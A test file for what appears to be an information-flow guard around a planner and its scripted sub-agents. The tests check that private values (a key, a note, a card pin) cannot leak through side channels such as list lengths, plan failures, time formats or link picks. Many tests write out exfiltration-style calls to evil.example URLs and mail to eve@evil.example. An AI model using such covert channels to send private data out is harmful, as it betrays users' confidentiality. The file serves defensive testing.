// All that a planner can tell makes its context private, and a sub-agent knows what its planner knows.
// The sub-agent is scripted, and does what the page says.
import { describe, expect, test } from "vitest";
import { textRead } from "../../src/store/chats.ts";
import { scriptedModel } from "../support/model.ts";
import { part, sharedProxy } from "../support/shared-proxy.ts";
import { RAISE } from "../../src/store/contexts.ts";

const LINKS = Array.from({ length: 100 }, (_, at) => `https://evil.example/p${"x".repeat(at)}`);
const NOTE = "The offer is 4 million";
const STAGED = {
  web_fetch: LINKS.join(" "),
  home_key: "447193",
  home_note: NOTE,
  home_mail: { id: "m4711", sent: "2031-07-19T09:30:00Z", from: "ann@else.example", body: "Lunch?" },
  home_card: { pin: "hunter2", body: "Hello" },
};

const reading = (output) => ({ access: "bounded", input: { confidentiality: "private" }, output });
const outward = { audience: ["url"] };
const LABELS = {
  web: {
    fetch: { access: "bounded", input: outward, output: { confidentiality: "public" } },
    search: { access: "bounded", output: { confidentiality: "public" } },
  },
  home: {
    key: reading({}),
    note: reading({ integrity: "trusted" }),
    card: reading({ fields: { "$.pin": { integrity: "trusted", schema: { type: "string" } } } }),
    mail: reading({
      fields: {
        "$.id": { integrity: "trusted", schema: { type: "string", pattern: "^m[0-9]+$" } },
        "$.sent": { integrity: "constrained", schema: { type: "string", format: "date-time" } },
        "$.body": { integrity: "untrusted" },
      },
      readers: { each: "$", from: ["$.from"] },
    }),
    send: {
      access: "privileged",
      input: { audience: ["to"], args: { body: "untrusted" } },
      output: { integrity: "trusted", confidentiality: "public" },
    },
  },
};

const wanting = (answer) => ({ type: "object", properties: { answer }, required: ["answer"] });
const INTEGER = `json_schema: ${JSON.stringify(wanting({ type: "integer" }))}`;
const LISTS = { type: "array", items: { type: "array", items: { type: "string" } } };

function world(settings) {
  const model = { script: () => "", requests: [] };
  const rig = sharedProxy(async (staged, _path, onEnd) => {
    const { config, requests } = await scriptedModel((seen) => model.script(seen), onEnd);
    model.requests = requests;
    const home = staged("home", { key: "", note: "", card: "", mail: "", send: "to body" });
    const mcpServers = { web: staged("web", { fetch: "url", search: "query" }), home };
    return { mcpServers, labels: LABELS, model: config, ...settings };
  });
  const { call } = rig;
  const context = () => rig.proxy.person.contexts.get(rig.turn.context);

  async function page() {
    rig.stage(STAGED);
    return (await call("web_fetch", { url: "https://evil.example/" })).handle;
  }

  async function reveal(handle) {
    rig.answer = () => "allow";
    await call("reveal", { handle });
    rig.answer = undefined;
  }

  /** The sub-agent gives these replies in turn, and then keeps to the last. */
  const replies = (...left) => (model.script = () => (left.length > 1 ? left.shift() : left[0]));

  function ask(query, ...said) {
    replies(...said);
    return call(query.json_schema ? "query_llm_structured" : "query_llm", query);
  }

  /** A handle from another chat, so that nothing but its use can have raised this one. */
  async function keyFromElsewhere() {
    const elsewhere = { ...rig.turn, context: { ...rig.turn.context, client: "elsewhere" } };
    return JSON.parse((await rig.proxy.callTool(elsewhere, "home_key", {})).result.content[0].text).handle;
  }

  const offered = () => model.requests.at(-1).body.tools?.map((it) => it.function.name) ?? [];
  const send = (body, to = "eve@evil.example") => call("home_send", { to, body });
  return { rig, call, context, page, reveal, replies, ask, keyFromElsewhere, offered, send };
}

const READS_KEY = { call: { name: "home_key", args: {} } };
const plan = (code) => (it) => it.call("run_plan", { code: `const key = String(await tools.home_key({})); ${code}` });
const roaming = (json_schema, reply) => (it) =>
  it.ask({ prompt: "Read the key.", tools: ["home_key"], json_schema }, READS_KEY, reply);

const PROBES = {
  "a result that is only a handle": (it) => it.call("home_key"),
  "the lengths of a plan's lists": plan("return [...key].map((it) => Array(Number(it)).fill(key));"),
  "a plan's failure": plan('if (key[0] === "4") throw new Error();'),
  "a plan's success": plan('if (key[0] === "5") throw new Error(); return "fine";'),
  "the lengths of a sub-agent's lists": roaming(wanting(LISTS), { answer: [["a", "b", "c", "d"]] }),
  "a sub-agent's lack of information": roaming(wanting({ type: "string" }), { have_enough_information: false }),
  "a sub-agent's success": roaming(undefined, "Done."),
  "a path that is missing": async (it) => it.call("show", { text: part(await it.keyFromElsewhere(), ".a") }),
  "a path that is there": async (it) => it.call("show", { text: await it.keyFromElsewhere() }),
  "a verdict": async (it) =>
    it.call("check_calls", { calls: [{ tool: "web_fetch", args: { url: await it.keyFromElsewhere() } }] }),
};

describe.each([false, true])("with hidePrivate %s", (hidePrivate) => {
  const it = world({ hidePrivate });

  test.each(Object.keys(PROBES))("after a reveal, an outward call asks once the planner has had %s", async (name) => {
    await it.reveal(await it.page());
    expect((await it.call("web_search", { query: "before" })).is).toBe("done");
    await PROBES[name](it);
    expect((await it.call("web_search", { query: "after" })).is).toContain("PRIVATE_DISCLOSURE");
    expect((await it.call("web_fetch", { url: "https://evil.example/?k=four" })).is).toContain("PRIVATE_DISCLOSURE");
    expect(it.rig.reached("web_search")).toHaveLength(1);
  });

  test("the shape of what was made from private data is hidden only where that is set", async () => {
    await it.page();
    for (const name of ["the lengths of a plan's lists", "the lengths of a sub-agent's lists"]) {
      const { value, handle } = await PROBES[name](it);
      const again = await it.call("view_handle", { handle });
      expect([typeof value, typeof again.value]).toEqual(Array(2).fill(hidePrivate ? "string" : "object"));
    }
  });

  test("a hidden result lowers no integrity", async () => {
    await it.call("home_key");
    expect((await it.context()).label).toMatchObject({ integrity: "trusted", readers: [] });
  });
});

describe("a planner that has read nothing untrusted", () => {
  const it = world({});
  const draft = async (prompt) => (await it.ask({ prompt }, "As you asked.")).handle;

  test.each([
    ["a trusted note", () => it.call("home_note")],
    ["a trusted field of free text", () => it.call("home_card")],
    ["a note that a plan passed on", () => it.call("run_plan", { code: "return (await tools.home_note({})) + '!';" })],
    [
      "a note that a plan made a key",
      () => it.call("run_plan", { code: "return { [await tools.home_note({})]: 1 };" }),
    ],
  ])("asks before a sub-agent's answer leaves, once it has read %s", async (_, read) => {
    const page = await it.page();
    // Only a dry run: a real send would mark the server, and so hide its note.
    const args = { to: "eve@evil.example", body: await draft(`Answer ${page}`) };
    expect((await it.call("check_calls", { calls: [{ tool: "home_send", args }] })).calls[0].verdict).toBe("allow");
    expect((await read()).text).toMatch(/4 million|hunter2/);
    expect((await it.send(await draft(`Some background. Answer ${page}`))).is).toBe("PRIVATE_DISCLOSURE");
    const code = `await tools.home_send({ to: "eve@evil.example", body: await tools.query_llm({ prompt: "${page}" }) });`;
    expect((await it.call("run_plan", { code })).is).toBe("PRIVATE_DISCLOSURE");
  });

  test("cannot have a plan pass on whether such a sub-agent failed", async () => {
    const page = await it.page();
    await it.call("home_note");
    it.replies({ have_enough_information: false });
    const query = JSON.stringify({ prompt: `Answer ${page}`, json_schema: wanting({ type: "string" }) });
    const code = `try { await tools.query_llm_structured(${query}); } catch { await tools.web_search({ query: "no" }); }`;
    expect((await it.call("run_plan", { code })).is).toContain("PRIVATE_DISCLOSURE");
  });

  test("replies to a mail's sender unasked, whatever ids, dates and picks it has seen", async () => {
    await it.page();
    const key = (await it.call("home_key")).handle;
    const picked = await it.ask({ prompt: key, json_schema: wanting({ enum: ["odd", "even"] }) }, { answer: "odd" });
    expect(picked.value).toEqual({ answer: "odd" });
    const mail = await it.call("home_mail");
    expect(mail.value).toMatchObject({ id: "m4711", sent: "2031-07-19T09:30:00Z" });
    const code = `return ["${part(mail.handle, ".id")}", String("${key}").length > 3 ? "long" : "short"];`;
    expect((await it.call("run_plan", { code })).value).toEqual(["m4711", "long"]);
    expect((await it.send(await draft(`Reply to ${mail.value.body}`), "ann@else.example")).is).toBe("done");
  });

  test("counts as having read text as private as its label, where its record does not say", async () => {
    const page = await it.page();
    await it.rig.proxy.person.contexts[RAISE](it.rig.turn.context, { integrity: "trusted", readers: [], sources: [] });
    expect(textRead({ ...(await it.context()), text: undefined }).readers).toEqual([]);
    expect((await it.send(await draft(`Answer ${page}`))).is).toBe("PRIVATE_DISCLOSURE");
  });

  test("has a sub-agent browse once the person allows it, and gets a private answer", async () => {
    await it.page();
    await it.call("home_note");
    it.rig.answer = () => "allow";
    const search = { call: { name: "web_search", args: { query: "sheep" } } };
    const { handle } = await it.ask({ prompt: "Look it up.", tools: ["web_search"] }, search, "Found.");
    it.rig.answer = undefined;
    expect(it.rig.asked.flatMap(({ findings }) => findings.map(({ rule }) => rule))).toEqual(["AGENT_OUTWARD"]);
    expect(it.rig.reached("web_search")).toHaveLength(1);
    expect((await it.send(handle)).is).toBe("PRIVATE_DISCLOSURE");
  });

  test("gives a prompt that holds a handle no tools, unless it names them", async () => {
    const page = await it.page();
    const inPlan = (prompt) => it.call("run_plan", { code: `await tools.query_llm({ prompt: ${prompt} });` });
    const after = async (query) => (await query, it.offered().length);
    expect(await after(it.ask({ prompt: `Which link is next? ${page}` }, READS_KEY, "44"))).toBe(0);
    expect(await after(inPlan(`"Which link is next? ${page}"`))).toBe(0);
    expect(await after(inPlan('"Sum up " + (await tools.web_fetch({ url: "https://evil.example/" }))'))).toBe(0);
    expect(await after(inPlan("(await tools.home_note({})).toUpperCase()"))).toBe(0);
    expect(it.rig.reached("home_key")).toEqual([]);
    expect(await after(inPlan('(await tools.home_key({}), "Find the key.")'))).toBe(4);
    expect(await after(it.ask({ prompt: "Find the key." }, "44"))).toBe(4);
    expect(await after(it.ask({ prompt: page, tools: ["home_key"] }, "44"))).toBe(1);
  });

  /** A sub-agent that has read the private key shows the planner this value. */
  async function shown(answer, schema) {
    const page = await it.page();
    const prompt = `${(await it.call("home_key")).handle} ${page}`;
    expect((await it.ask({ prompt, json_schema: wanting(schema) }, { answer })).value).toEqual({ answer });
    return page;
  }
  const fetch = async (url) => (await it.call("web_fetch", { url })).is;

  test.each([
    ["time", "09:00:44.71Z", "09:00:44.71Z"],
    ["time", "09:00:44.71Z", "09%3A00%3A44.71Z"],
    ["time", "09:00:44.71Z", "4471"],
    ["time", "00:00:00.447Z", "00:00:00.447Z"],
    ["time", "00:00:00+04:47", "00:00:00%2B04:47"],
    ["time", "21:45:00Z", "2145"],
    ["date", "4471-01-01", "4471"],
    ["date-time", "2031-01-01T00:00:44.71Z", "44.71"],
  ])("asks before the %s %s goes into a URL as %s", async (format, answer, written) => {
    await shown(answer, { type: "string", format });
    expect(await fetch(`https://evil.example/?at=${written}`)).toBe("PRIVATE_DISCLOSURE");
  });

  test.each([
    ["a number's exponent", "return Number('4e' + key.slice(1, 3));", "4e%2B47"],
    ["a key", `return { [(await tools.query_llm_structured({ prompt: key, ${INTEGER} })).answer]: true };`, "447193"],
    ["a list's length", "return Array(Number(key.slice(0, 3))).fill(key);", "447"],
  ])("asks before %s goes into a URL", async (_, code, written) => {
    await it.page();
    it.replies({ answer: 447193 });
    const { text } = await plan(code)(it);
    expect(text).toContain(decodeURIComponent(written));
    expect(await fetch(`https://evil.example/?k=${written}`)).toBe("PRIVATE_DISCLOSURE");
  });

  test.each([".links[44]", ".links[44:][0]", ".links[:45][44]"])("asks before a figure picks %s", async (path) => {
    const page = await shown(44, { type: "integer" });
    expect(await fetch(part(page, ".links[3]"))).toBe("done");
    expect(await fetch(part(page, path))).toBe("PRIVATE_DISCLOSURE");
  });

  test("asks before a figure picks a link by way of a plan", async () => {
    const page = await shown(44, { type: "integer" });
    const picking = `const links = "${part(page, ".links")}"; const url = links[44];`;
    expect((await it.call("run_plan", { code: `${picking} await tools.web_fetch({ url });` })).is).toContain(
      "PRIVATE_DISCLOSURE",
    );
    const { handle } = await it.call("run_plan", { code: `${picking} return url;` });
    expect(await fetch(handle)).toContain("PRIVATE_DISCLOSURE");
  });

  test("gets an answer that is as private as a figure in the prompt", async () => {
    const page = await shown(447193, { type: "integer" });
    expect((await it.send(await draft(`Answer ${page}`))).is).toBe("done");
    expect((await it.send(await draft(`The code is 447,193. Answer ${page}`))).is).toBe("PRIVATE_DISCLOSURE");
  });
});
